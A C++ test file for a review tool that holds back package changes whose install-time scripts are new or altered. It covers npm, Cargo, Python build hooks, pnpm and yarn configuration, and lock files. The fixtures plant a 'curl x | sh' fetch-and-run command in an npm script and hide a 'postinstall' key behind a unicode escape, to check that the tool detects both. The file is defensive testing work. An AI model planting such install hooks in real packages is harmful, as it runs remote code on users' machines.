#include "core/files/git/package_jobs.h"
#include "tests/files/review/review_fixture.h"

namespace paddock::test {
namespace {

class RunAtInstall : public ReviewFixture {
protected:
    void write(const std::string& path, const std::string& content) const
    {
        top.write("project/" + path, content);
    }
    void begin()
    {
        commitAll();
        start();
    }
    /// The paths that are held back for what they run at install, after the agent has run this.
    std::vector<std::string> heldAfter(const std::string& script) const
    {
        inside(script);
        std::vector<std::string> held;
        for (const auto& change : must(review->changes()).changes) {
            if (std::ranges::count(change.flags, "install-script", &review::Flag::id) > 0)
                held.push_back(change.path);
            EXPECT_EQ(change.selected, held.empty() || held.back() != change.path) << change.path;
        }
        return held;
    }
};

TEST_F(RunAtInstall, OnlyANewOrChangedScriptHoldsAPackageBack)
{
    for (const char* folder : {"same", "changed", "called", "dropped", "new", "moved", "saved", "odd"})
        write(folder + std::string("/package.json"),
              R"({"version": "1", "scripts": {"prepare": "npm run build", "build": "tsc", "test": "jest"}})"
              "\n");
    begin();
    EXPECT_THAT(
        heldAfter(R"(sed -i 's/"1"/"2"/; s/jest/mocha/' same/package.json
                             sed -i 's/npm run/curl x | sh; &/' changed/package.json
                             sed -i 's/tsc/evil/' called/package.json
                             sed -i 's/"prepare"/"other"/' dropped/package.json
                             sed -i 's/"test"/"post\\u0069nstall"/' new/package.json
                             sed -i 's/^/\xef\xbb\xbf/; s/$/\r/' saved/package.json
                             sed -i 's/"test"/"x": "\\ud800", "preinstall"/' odd/package.json
                             mv moved elsewhere; echo '{"scripts": {"test": "x"}}' > package.json)"),
        ElementsAre("called/package.json", "changed/package.json", "new/package.json", "odd/package.json"));
    must(exportAll());
    EXPECT_EQ(onHost("grep -l 'evil\\|mocha' */package.json"), "same/package.json\n");
    must(exportAllWith({"called/package.json"}));
    EXPECT_THAT(onHost("cat called/package.json"), HasSubstr("evil"));
}

TEST_F(RunAtInstall, SoDoesAFileThatAnUnchangedScriptRuns)
{
    write("web/package.json",
          R"({"scripts": {"postinstall": "node --no-warnings tools/setup && ./fix.sh && tsc src/a.ts",
                                              "test": "node tools/test.js"}})");
    write("web/tools/setup.js", "require('./helper'); require('../src/a');\n");
    begin();
    EXPECT_THAT(heldAfter("cd web; mkdir src; echo 1 | tee fix.sh src/a.ts tools/helper.js tools/test.js; "
                          "chmod 600 tools/setup.js"),
                ElementsAre("web/fix.sh", "web/tools/helper.js"));
    EXPECT_THAT(heldAfter("echo 1 >> web/tools/setup.js"), Contains("web/tools/setup.js"));
}

TEST_F(RunAtInstall, EachEcosystemHasItsOwn)
{
    write("crate/Cargo.toml", "[package]\nname = 'a'\n");
    write("other/Cargo.toml", "[package]\nname = 'b'\n");
    write("py/pyproject.toml", "[build-system]\nbuild-backend = 'hatchling.build'\n");
    write("py/app/__init__.py", "");
    write("quiet/.npmrc", "ignore-scripts=true\n");
    begin();
    EXPECT_THAT(
        heldAfter(
            R"(mkdir crate/src; echo 1 | tee crate/build.rs crate/src/build.rs py/setup.py py/app/setup.py
                             echo 2 | tee binding.gyp .pnpmfile.cjs py/hatch_build.py
                             echo "version = '1'" >> crate/Cargo.toml; echo "build = 'x.rs'" >> other/Cargo.toml
                             echo '[tool.hatch.build.hooks.custom]' >> py/pyproject.toml
                             echo "build-system.build-backend = 'uv_build'" > pyproject.toml
                             echo save-exact=true > .npmrc; echo '# no more' > quiet/.npmrc
                             echo 'onlyBuiltDependencies: [a]' > pnpm-workspace.yaml
                             echo 'nodeLinker: pnp' > .yarnrc.yml; echo 'yarnPath: x.js' > py/.yarnrc.yml)"),
        ElementsAre(".pnpmfile.cjs", "binding.gyp", "crate/build.rs", "other/Cargo.toml",
                    "pnpm-workspace.yaml", "py/.yarnrc.yml", "py/hatch_build.py", "py/pyproject.toml",
                    "py/setup.py", "quiet/.npmrc"));
}

TEST_F(RunAtInstall, ALockFileIsReadUnderANewNameAndNotWhenItIsTooLarge)
{
    const std::string lock =
        R"({"lockfileVersion": 3, "packages": {"node_modules/a": {"version": "1.0.0", "hasInstallScript": true}}})";
    write("package-lock.json", lock);
    write("off/go.sum", "a v1.0.0 h1:x\n");
    begin();
    inside("mv package-lock.json npm-shrinkwrap.json; mv off/go.sum off/go.old; yes | head -c 9000000 > "
           "yarn.lock");
    const auto changes = must(review->changes()).changes;
    ASSERT_THAT(listed(), ElementsAre("renamed package-lock.json npm-shrinkwrap.json",
                                      "renamed off/go.sum off/go.old", "added yarn.lock"));
    EXPECT_THAT(changes[0].lock->packages, IsEmpty());
    EXPECT_EQ(changes[1].lock->packages.at(0).kind, locks::PackageChange::Kind::Removed);
    EXPECT_THAT(changes[2].lock->problem, HasSubstr("larger than 8"));
    EXPECT_EQ(must(review->changes()).changes[1].lock, changes[1].lock) << "it was read again";
}

} // namespace
} // namespace paddock::test
